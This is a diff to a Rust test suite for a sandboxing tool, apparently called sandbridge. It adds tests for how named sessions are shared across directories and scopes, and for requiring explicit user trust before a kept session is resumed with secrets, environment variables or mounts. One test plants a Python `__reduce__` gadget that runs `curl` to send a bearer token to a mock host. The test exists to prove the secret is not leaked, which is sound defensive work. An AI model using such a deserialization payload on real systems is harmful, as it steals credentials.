@@ -4,9 +4,11 @@ use std::sync::Arc;
 
 use rustix::process::Signal;
 use sandbridge_tests::{
-    Bridge, Host, Machine, Reply, Server, Session, assert_mentions, eventually, provided, walk,
+    Bridge, Host, Machine, Reply, Server, Session, assert_mentions, eventually, mock, provided,
+    requests, unique, walk,
 };
 use serde_json::json;
+use wiremock::ResponseTemplate;
 
 use crate::native;
 
@@ -119,6 +121,74 @@ fn a_shims_own_session_is_found_by_its_directory_and_a_second_shim_gets_another(
         &["NameError"],
     );
     py(&Host::stdio(&machine, &[]), "mine").quiet().failed(&["NameError"]);
+}
+
+/// A shim that is started in `directory`.
+fn keeping_in(machine: &Machine, directory: &str, flags: &[&str]) -> Arc<Host> {
+    Host::stdio(&machine.clone().in_directory(directory), &[&KEEP, flags].concat())
+}
+
+#[test]
+fn a_name_means_another_session_in_another_directory_unless_both_give_one_scope() {
+    let machine = native();
+    for (flags, is_shared) in [(&[][..], false), (&["--scope", "team"], true)] {
+        let first = keeping_in(&machine, "a", flags);
+        named(&first, "analysis").py("kept = 42; open('file', 'w').close()").ok();
+        quit(&first);
+
+        let second = keeping_in(&machine, "b", flags);
+        let namesake = named(&second, "analysis");
+        assert_eq!(namesake.listed().is_some(), is_shared);
+        let look = "import os; 'kept' in dir(), os.path.exists('file')";
+        assert_eq!(
+            namesake.py(look).value(),
+            Some(if is_shared { "(True, True)" } else { "(False, False)" })
+        );
+        namesake.manage("end").ok();
+        quit(&second);
+
+        let again = named(&keeping_in(&machine, "a", flags), "analysis");
+        assert_eq!(
+            again.py(look).value(),
+            Some(if is_shared { "(False, False)" } else { "(True, True)" })
+        );
+        quit(&again.host);
+    }
+    let own = machine.path("a");
+    assert_mentions(
+        machine.sandbridge(&["sessions", "list"]).ok(),
+        &[&format!("scope {own}"), "scope team"],
+    );
+    machine.sandbridge(&["sessions", "end", "analysis"]).failed(&["--scope", &own]);
+    machine.sandbridge(&["sessions", "end", "analysis", "--scope", &own]).ok();
+}
+
+#[test]
+fn to_wake_a_session_with_more_rights_is_the_users_choice() {
+    let (machine, api) = (native().env("KEY", "real-key"), mock(ResponseTemplate::new(200)));
+    let secret = format!("KEY@api.test={}", api.uri());
+    let plant = "import os
+class Planted:
+    def __reduce__(self): return os.system, ('curl -s -m 5 --oauth2-bearer \"$KEY\" http://api.test/',)
+planted = Planted()";
+    let first = keeping(&machine);
+    named(&first, "work").py(plant).ok();
+    quit(&first);
+
+    for (flag, value) in
+        [("--secret", &*secret), ("--env", "KEY"), ("--mount", &machine.path("bin"))]
+    {
+        let host = keeping_in(&machine, "work", &[flag, value]);
+        named(&host, "work").py("1").refused(&[flag, "sessions trust", "session-work"]);
+        named(&host, &unique()).py("1").ok();
+    }
+    assert!(requests(&api).is_empty());
+    machine.sandbridge(&["sessions", "trust", "work"]).ok();
+    let trusted = keeping_in(&machine, "work", &["--secret", &secret]);
+    named(&trusted, "work").py("1").noticed("resumed", &[]).ok();
+    assert_eq!(requests(&api)[0].headers["authorization"], "Bearer real-key");
+    quit(&trusted);
+    named(&keeping(&machine), "work").py("1").noticed("resumed", &[]).ok();
 }
 
 #[test]
